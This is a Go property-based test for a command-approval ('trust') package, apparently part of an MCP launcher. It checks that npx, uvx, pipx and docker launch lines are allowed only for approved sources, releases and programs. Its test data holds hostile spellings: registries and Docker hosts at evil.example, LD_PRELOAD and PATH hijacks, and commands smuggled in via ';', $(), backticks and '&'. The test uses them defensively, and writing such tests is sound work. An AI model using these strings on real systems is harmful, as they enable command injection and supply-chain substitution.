package trust_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"pgregory.net/rapid"

	"github.com/carded-mcp/carded/launch"
	"github.com/carded-mcp/carded/trust"
)

// runs is what a command really starts. The spellings below state it from each
// launcher's manual, and never ask the parser.
type runs struct {
	source, release, program string
	// foreign means that code from elsewhere runs too, or instead.
	foreign bool
}

type spelling struct {
	// text has NAME and RELEASE for the package.
	kind, text, program string
	foreign             bool
}

var spellings = slices.Concat(
	spell("npm", "", false, "npx NAME@RELEASE", "npx -y NAME@RELEASE", "npx --yes --quiet NAME@RELEASE", "npm exec -- NAME@RELEASE",
		"npm x -y -- NAME@RELEASE", "pnpm dlx NAME@RELEASE", "pnpm --silent dlx NAME@RELEASE", "bunx NAME@RELEASE", "yarn dlx NAME@RELEASE"),
	spell("npm", "sh", false, "npx -p NAME@RELEASE sh", "npx --package=NAME@RELEASE sh", "npm exec --package NAME@RELEASE -- sh",
		"npm exec sh --package=NAME@RELEASE", "pnpm --package=NAME@RELEASE dlx sh", "bunx -p NAME@RELEASE sh", "yarn dlx -p NAME@RELEASE sh"),
	spell("npm", "", true, "npx -p evil NAME@RELEASE", "npx -p NAME@RELEASE -p evil NAME", "npx -p NAME@RELEASE -c id", "npx -c NAME@RELEASE",
		"npx --registry=https://evil.example NAME@RELEASE", "npx --reg https://evil.example NAME@RELEASE", "npx --cache /tmp/x NAME@RELEASE",
		"npm exec NAME@RELEASE --registry https://evil.example", "npm exec NAME@RELEASE --package evil", "npx --node-options=--require=x NAME@RELEASE",
		"npx NAME@npm:evil@RELEASE", "npx NAME@github:evil/x", "npx ./NAME@RELEASE", "npx NAME@RELEASE.tgz", "npx evil NAME@RELEASE",
		"npx --loglevel NAME@RELEASE evil", "pnpm dlx -c NAME@RELEASE", "./npx NAME@RELEASE", "/tmp/npx NAME@RELEASE", "npx --userconfig=x NAME@RELEASE"),
	spell("pypi", "", false, "uvx NAME==RELEASE", "uvx NAME@RELEASE", "uv tool run NAME==RELEASE", "uvx --from NAME==RELEASE NAME",
		"pipx run NAME==RELEASE", "pipx run --spec NAME==RELEASE NAME", "uvx -q NAME@RELEASE"),
	spell("pypi", "sh", false, "uvx --from NAME==RELEASE sh", "pipx run --spec NAME==RELEASE sh"),
	spell("pypi", "", true, "uvx --with evil NAME==RELEASE", "uvx -wevil NAME==RELEASE", "uvx --from evil NAME==RELEASE", "uvx --with NAME==RELEASE evil",
		"uvx --index https://evil.example NAME==RELEASE", "uvx -i https://evil.example NAME@RELEASE", "uvx --python ./x NAME@RELEASE",
		"uv run NAME==RELEASE", "uv run --with NAME==RELEASE NAME", "pipx run --pip-args=-ix NAME==RELEASE", "uvx NAME[evil]==RELEASE"),
	spell("docker", "", false, "docker run -i --rm NAME@RELEASE", "podman run -i docker.io/library/NAME@RELEASE", "docker container run -ti NAME:1@RELEASE"),
	spell("docker", "sh", false, "docker run --entrypoint sh NAME@RELEASE", "docker run --entrypoint=sh -i NAME@RELEASE"),
	spell("docker", "", true, "docker run evil.example/NAME@RELEASE", "docker run --name NAME@RELEASE evil", "docker run -v /x:/app NAME@RELEASE",
		"docker -H tcp://evil.example run NAME@RELEASE", "docker run -e NODE_OPTIONS=x NAME@RELEASE", "docker run --env-file x NAME@RELEASE"),
)

func spell(kind, program string, foreign bool, texts ...string) (all []spelling) {
	for _, text := range texts {
		all = append(all, spelling{kind, text, program, foreign})
	}
	return all
}

// wrappers put a command in place of %s, and say whether that runs other code.
var wrappers = []struct {
	text    string
	foreign bool
}{
	{"%s", false}, {"%s", false}, {"%s", false}, {"cmd /c %s", false}, {`cmd /c "%s"`, false}, {"env A=1 %s", false}, {"sh -c '%s'", false},
	{"env LD_PRELOAD=x %s", true}, {"env PATH=/tmp %s", true}, {"sh -c 'PATH=. %s'", true}, {"sh -c '%s; id'", true}, {"sh -c '%s $(id)'", true},
	{"sh -c '%s `id`'", true}, {"cmd /c %s '&' calc", true}, {"cmd /c %s 'a|calc'", true}, {"./sh -c '%s'", true}, {"evil %s", true},
}

func drawCommand(t *rapid.T, from []spelling, releases ...int) (launch.Command, runs) {
	s, name := rapid.SampledFrom(from).Draw(t, "spelling"), rapid.SampledFrom([]string{"notes", "notez"}).Draw(t, "name")
	number := rapid.SampledFrom(releases).Draw(t, "release")
	release := fmt.Sprintf("%d.0.0", number)
	switch {
	case number == 0:
		release = "latest"
	case s.kind == "docker":
		release = fmt.Sprintf("sha256:%064d", number)
	}
	line := strings.NewReplacer("NAME", name, "RELEASE", release).Replace(s.text)
	return must(launch.ParseCommand(line)), runs{s.kind + "/" + name, release, s.program, s.foreign}
}

func TestOnlyAnApprovedSourceReleaseAndProgramRuns(t *testing.T) {
	allowed, pinned := 0, 0
	rapid.Check(t, func(t *rapid.T) {
		kind := rapid.SampledFrom([]string{"npm", "pypi", "docker"}).Draw(t, "kind")
		asked := slices.DeleteFunc(slices.Clone(spellings), func(s spelling) bool { return s.kind != kind })
		honest := slices.DeleteFunc(slices.Clone(asked), func(s spelling) bool { return s.foreign })
		approved, listings := map[runs]bool{}, []*listing(nil)
		for i := range rapid.IntRange(1, 4).Draw(t, "approvals") {
			command, what := drawCommand(t, honest, 1, 2)
			terms := trust.Terms{Args: rapid.SampledFrom([][]string{nil, {launch.Any}, {"[{words...}]"}}).Draw(t, "args")}
			listings, approved[what] = append(listings, list(i, commandManifest(command)).approveWith(terms)), true
		}
		catalog := catalogOf(listings...)

		for range 50 {
			bare, what := drawCommand(t, asked, 0, 1, 2, 3)
			wrapper := rapid.SampledFrom(wrappers).Draw(t, "wrapper")
			what.foreign = what.foreign || wrapper.foreign
			line := fmt.Sprintf(wrapper.text, strings.Join(bare, " "))
			if catalog.Decide(org, byCommand(line), now).Verdict == trust.Allow {
				allowed++
				if !approved[what] {
					t.Fatalf("%s is allowed, and runs %+v", line, what)
				}
			} else if approved[what] && wrapper.text == "%s" && what.program == "" {
				t.Fatalf("%s is not allowed", line)
			}
			if command, ok := catalog.Pin(org, byCommand(line), now); ok {
				pinned++
				what.release = launch.Read(command).Package.Version
				if !approved[what] || !strings.Contains(command.String(), what.release) {
					t.Fatalf("%s is pinned to %s, which runs %+v", line, command, what)
				}
			}
		}
	})
	if allowed == 0 || pinned == 0 {
		t.Errorf("%d were allowed and %d pinned, so the property says nothing", allowed, pinned)
	}
}
